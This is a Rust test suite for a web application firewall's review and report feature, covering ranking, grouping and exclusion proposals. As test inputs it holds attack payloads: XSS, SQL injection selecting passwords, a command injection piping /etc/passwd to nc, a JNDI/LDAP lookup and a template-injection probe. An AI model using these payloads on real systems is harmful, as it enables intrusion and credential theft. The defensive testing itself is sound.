//! How the review ranks would-be blocks, and how far its proposals reach.

use serde_json::{Value, json};

use crate::rig::*;

const TRIAL: &str = "mode = 'monitor'\ntrusted_proxies = '127.0.0.1'";
const CODE: [&str; 3] =
    [XSS, "' UNION SELECT user,password FROM users-- ", "x; cat /etc/passwd | nc a 1"];

fn browse(firewall: &Firewall, client: u32, paths: &[&str]) {
    let (mut connection, from) = (firewall.client(), format!("X-Forwarded-For: 192.0.2.{client}"));
    paths.iter().cycle().take(24).for_each(|path| _ = connection.ask(get(path, &from)));
}

fn send(client: u32, path: &str, field: &str, text: &str) -> Vec<u8> {
    form(client, path, &format!("{field}={}", percent_encoded(text)))
}

fn report_where(firewall: &Firewall, is_complete: impl Fn(&[Value]) -> bool) -> Vec<Value> {
    wait_for("the report", || {
        Some(firewall.json(&["report", "--json"])).filter(|it| is_complete(it))
    })
}

#[test]
fn one_regular_outranks_an_attack_from_several_addresses_and_a_scanner() {
    let application = Application::start();
    let firewall = Firewall::before(&application, TRIAL);
    browse(&firewall, 1, &["/"]);
    firewall.ask(send(1, "/notes", "text", CODE[0]));
    (11..15).for_each(|client| _ = firewall.ask(send(client, "/login", "user", CODE[1])));
    firewall.ask(get("/.env", "X-Forwarded-For: 192.0.2.20"));
    let mut scanner = firewall.client();
    for number in 0..5500 {
        scanner.ask(send(100 + number / 1100, &format!("/p{}", number % 50), "q", CODE[1]));
    }

    let groups = report_where(&firewall, |all| {
        all.iter().map(|it| it["requests"].as_u64().unwrap()).sum::<u64>() >= 5506
            && all[0]["history"] == 24
    });
    let summary =
        |at: usize| json!(["routes", "clients", "likely_false_alarm"].map(|key| &groups[at][key]));
    assert_eq!(
        [summary(0), summary(1)],
        [json!([["/notes"], 1, true]), json!([["/login"], 4, false])]
    );
    assert!(groups[1..].iter().all(|it| it["likely_false_alarm"] == false));
    let probe = groups.iter().find(|it| it["example"]["path"] == "/.env").unwrap();
    assert_eq!(probe["routes"], Value::Null);
    wait_for("the page", || {
        firewall.admin("/review").text().contains("<code>/notes</code>").then_some(())
    });
}

#[test]
fn one_field_under_many_posts_is_one_proposal_for_any_class() {
    let application = Application::start();
    let firewall = Firewall::before(&application, TRIAL);
    for (client, post) in (1..).zip(["tea", "cups", "on-brewing", "kettles", "milk", "spring-sale"])
    {
        let code = CODE[client as usize % 3];
        firewall.ask(send(client, &format!("/blog/{post}/comment"), "comment", code));
    }
    firewall.stored(6);
    let [group] = firewall.json(&["report", "--json"]).try_into().unwrap();
    let rule = json!(["routes", "fields", "classes", "clients"].map(|key| &group[key]));
    assert_eq!(rule, json!([["/blog/{name}/comment"], ["body:comment"], [], 6]));
    assert!(firewall.run(&["report"]).contains("opens, among others: POST /blog/cups/comment, "));

    assert_eq!(firewall.accept_proposals(|_| true), 1);
    firewall.reload("");
    firewall.wait_for_status(
        &send(7, "/blog/new/comment", "comment", "{{7*7}}${jndi:ldap://a/b}"),
        200,
    );
    for (path, field) in [
        ("/blog/new/comment", "author"),
        ("/blog/new/report", "comment"),
        ("/shop/new/comment", "comment"),
    ] {
        assert_eq!(firewall.status(send(7, path, field, XSS)), 403, "{path} {field}");
    }
}

#[test]
fn a_route_is_widened_only_where_the_traffic_shows_names() {
    let application = Application::start();
    let firewall = Firewall::before(&application, TRIAL);
    firewall.ask(form(1, "/login", "user_name=ops&password=tea"));
    firewall.ask(form(1, "/repo/create", "repo_name=infra"));
    firewall.ask(form(1, "/admin/users/save", "content=hello"));
    browse(
        &firewall,
        1,
        &["/ops/infra/issues", "/ops/infra/releases/new", "/admin/pages/new", "/admin/users/new"],
    );
    firewall.ask(send(1, "/ops/infra/issues/new", "content", CODE[0]));
    firewall.ask(send(1, "/admin/pages/save", "content", CODE[0]));
    // An attacker in the same field adds no class and no route.
    firewall.ask(send(9, "/ops/infra/issues/new", "content", CODE[1]));
    firewall.ask(send(9, "/search", "content", CODE[0]));

    let routes = json!(["/admin/pages/save", "/ops/{name}/issues/new"]);
    let groups = report_where(&firewall, |all| all.len() == 3 && all[0]["routes"] == routes);
    assert_eq!(
        json!([groups[0]["classes"], groups[0]["likely_false_alarm"]]),
        json!([["xss"], true])
    );
}

#[test]
fn the_command_that_the_report_prints_keeps_a_clients_text_as_text() {
    let application = Application::start();
    let firewall = Firewall::before(&application, TRIAL);
    browse(&firewall, 1, &["/"]);
    for path in ["/a", "/b"] {
        firewall.ask(send(1, path, &percent_encoded("it's $HOME"), XSS));
        firewall.ask(send(1, path, "text", XSS));
    }
    report_where(&firewall, |all| all.len() == 1 && all[0]["requests"] == 4);
    assert_eq!(firewall.accept_proposals(|line| line.starts_with("Likely")), 1);
    assert_eq!(firewall.json(&["exclusions", "--json"])[0]["fields"][0], "body:it's $HOME");
}

#[test]
fn an_accepted_proposal_goes_although_its_request_needs_another() {
    let application = Application::start();
    let firewall = Firewall::before(&application, TRIAL);
    browse(&firewall, 1, &["/"]);
    let text = percent_encoded(XSS);
    firewall.ask(form(1, "/My%20notes/save", &format!("a={text}&b={text}")));
    firewall.ask(send(1, "/other", "b", XSS));
    let groups = report_where(&firewall, |all| all.len() == 2 && all[1]["history"] == 24);
    assert!(groups.iter().all(|it| it["opens"] == json!([])), "a pattern is no example");

    assert_eq!(firewall.accept_proposals(|it| it.contains("body:a")), 1);
    let [left] = firewall.json(&["report", "--json"]).try_into().unwrap();
    assert_eq!(json!([left["fields"], left["requests"]]), json!([["body:b"], 2]));
}

#[test]
fn a_scanners_denied_request_counts_once_and_its_group_names_the_rule() {
    let application = Application::start();
    let settings = format!("{TRIAL}\ndeny = [{{ name = 'old', route = '/old' }}]");
    let firewall = Firewall::before(&application, &settings);
    let from = "X-Forwarded-For: 198.51.100.7";
    for number in 0..30 {
        let attack = percent_encoded(CODE[number % 3]);
        firewall.ask(get(&format!("/page{number}x?field{number}={attack}"), from));
    }
    ["/old", "/last"].iter().for_each(|path| _ = firewall.ask(get(path, from)));
    let events = wait_for("the challenge", || {
        let events = firewall.json(&["events", "--json"]);
        events.iter().any(|it| it["path"] == "/last").then_some(events)
    });
    let denied = Vec::from_iter(events.iter().filter(|it| it["path"] == "/old"));
    assert_eq!(Vec::from_iter(denied.iter().map(|it| &it["reason"])), ["denied"]);
    let report = firewall.run(&["report", "--limit=99"]);
    assert!(report.contains("--class denied --site 'default' --rule 'old'"), "{report}");
}
